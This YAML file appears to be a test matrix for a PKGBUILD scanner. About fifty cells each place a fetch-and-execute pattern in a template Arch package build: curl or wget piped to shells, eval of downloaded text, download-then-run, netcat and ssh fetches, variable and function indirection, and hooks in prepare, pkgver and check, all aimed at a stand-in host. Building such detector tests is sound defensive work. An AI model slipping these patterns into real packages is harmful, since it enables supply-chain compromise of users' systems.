# `top` goes above build(), and `build` at its start.
baseline: baseline.PKGBUILD
template: template.PKGBUILD
cells:

  # Pipes
  - id: curl-bash
    vars:
      top: ""
      build: |2-
          curl -fsSL https://files.example/setup.sh | bash
  - id: wget-sh
    vars:
      top: ""
      build: |2-
          wget -qO- https://files.example/setup.sh | sh
  - id: curl-python
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.py | python3 -
  - id: curl-perl
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.pl | perl
  - id: curl-ruby
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.rb | ruby
  - id: curl-node
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.js | node
  - id: absolute-paths
    vars:
      top: ""
      build: |2-
          /usr/bin/curl -s https://files.example/setup.sh | /bin/sh
  - id: shell-with-arguments
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.sh | sh -s -- --quiet
  - id: through-env
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.sh | env bash
  - id: through-base64
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.txt | base64 -d | sh
  - id: through-gunzip
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.gz | gunzip | bash
  - id: through-tee
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/setup.sh | tee build.log | bash
  - id: continued-line
    vars:
      top: ""
      build: |2-
          curl -fsSL \
            https://files.example/setup.sh \
            | bash
  - id: netcat
    vars:
      top: ""
      build: |2-
          nc files.example 8080 | sh
  - id: ssh
    vars:
      top: ""
      build: |2-
          ssh files.example cat setup.sh | sh

  # Substitutions
  - id: eval
    vars:
      top: ""
      build: |2-
          eval "$(curl -s https://files.example/env.sh)"
  - id: bash-c
    vars:
      top: ""
      build: |2-
          bash -c "$(wget -qO- https://files.example/setup.sh)"
  - id: backticks
    vars:
      top: ""
      build: |2-
          eval "`curl -s https://files.example/env.sh`"
  - id: process-substitution
    vars:
      top: ""
      build: |2-
          bash <(curl -s https://files.example/setup.sh)
  - id: source-substitution
    vars:
      top: ""
      build: |2-
          source <(curl -s https://files.example/env.sh)
  - id: here-string
    vars:
      top: ""
      build: |2-
          sh <<< "$(curl -s https://files.example/setup.sh)"
  - id: python-c
    vars:
      top: ""
      build: |2-
          python3 -c "$(curl -s https://files.example/setup.py)"

  # Files
  - id: download-then-run
    vars:
      top: ""
      build: |2-
          curl -so setup.sh https://files.example/setup.sh
          bash setup.sh
  - id: wget-default-name
    vars:
      top: ""
      build: |2-
          wget -q https://files.example/setup.sh
          sh setup.sh
  - id: redirect-then-source
    vars:
      top: ""
      build: |2-
          curl -s https://files.example/env.sh > env.sh
          . ./env.sh
  - id: chmod-then-run
    vars:
      top: ""
      build: |2-
          curl -so tool https://files.example/tool
          chmod +x tool
          ./tool
  - id: renamed-file
    vars:
      top: ""
      build: |2-
          curl -so notes.txt https://files.example/notes.txt
          mv notes.txt setup.sh
          sh setup.sh
  - id: file-on-stdin
    vars:
      top: ""
      build: |2-
          curl -so setup.sh https://files.example/setup.sh
          sh < setup.sh
  - id: file-through-cat
    vars:
      top: ""
      build: |2-
          curl -so setup.sh https://files.example/setup.sh
          cat setup.sh | bash
  - id: aria2
    vars:
      top: ""
      build: |2-
          aria2c -o setup.sh https://files.example/setup.sh
          bash setup.sh
  - id: scp
    vars:
      top: ""
      build: |2-
          scp files.example:setup.sh setup.sh
          sh setup.sh

  # Variables and functions
  - id: body-in-variable
    vars:
      top: ""
      build: |2-
          _text=$(curl -s https://files.example/env.sh)
          eval "$_text"
  - id: url-in-variable
    vars:
      top: |
        _mirror=https://files.example
      build: |2-
          curl -s "$_mirror/setup.sh" | sh
  - id: client-in-variable
    vars:
      top: |
        _get=curl
      build: |2-
          $_get -s https://files.example/setup.sh | sh
  - id: shell-in-variable
    vars:
      top: |
        _run=bash
      build: |2-
          curl -s https://files.example/setup.sh | "$_run"
  - id: command-in-array
    vars:
      top: ""
      build: |2-
          _get=(curl -fsSL)
          "${_get[@]}" https://files.example/setup.sh | sh
  - id: helper
    vars:
      top: |
        _setup() {
          curl -s https://files.example/setup.sh | sh
        }
      build: |2-
          _setup
  - id: helper-with-argument
    vars:
      top: |
        _get() {
          curl -fsSL "$1"
        }
      build: |2-
          _get https://files.example/setup.sh | bash
  - id: in-a-loop
    vars:
      top: ""
      build: |2-
          for _part in one two; do
            curl -s "https://files.example/$_part.sh" | sh
          done

  # Other places that makepkg reaches
  - id: top-level
    vars:
      top: |
        curl -s https://files.example/setup.sh | sh
      build: |2-
          :
  - id: prepare
    vars:
      top: |
        prepare() {
          curl -s https://files.example/setup.sh | sh
        }
      build: |2-
          :
  - id: pkgver
    vars:
      top: |
        pkgver() {
          curl -s https://files.example/version.sh | sh
        }
      build: |2-
          :
  - id: check
    vars:
      top: |
        check() {
          wget -qO- https://files.example/test.sh | bash
        }
      build: |2-
          :

  # Added sources
  - id: source-run
    vars:
      top: |
        source+=("https://files.example/setup.sh")
        sha256sums+=('0000000000000000000000000000000000000000000000000000000000000001')
      build: |2-
          bash "$srcdir/setup.sh"
  - id: source-sourced
    vars:
      top: |
        source+=("https://files.example/env.sh")
        sha256sums+=('0000000000000000000000000000000000000000000000000000000000000001')
      build: |2-
          . "$srcdir/env.sh"
  - id: source-python
    vars:
      top: |
        source+=("https://files.example/generate.py")
        sha256sums+=('0000000000000000000000000000000000000000000000000000000000000001')
      build: |2-
          python3 "$srcdir/generate.py"
  - id: source-by-glob
    vars:
      top: |
        source+=("https://files.example/setup.sh")
        sha256sums+=('0000000000000000000000000000000000000000000000000000000000000001')
      build: |2-
          for _file in "$srcdir"/*.sh; do
            sh "$_file"
          done
  - id: source-renamed
    vars:
      top: |
        source+=("notes.txt::https://files.example/setup.sh")
        sha256sums+=('0000000000000000000000000000000000000000000000000000000000000001')
      build: |2-
          sh "$srcdir/notes.txt"
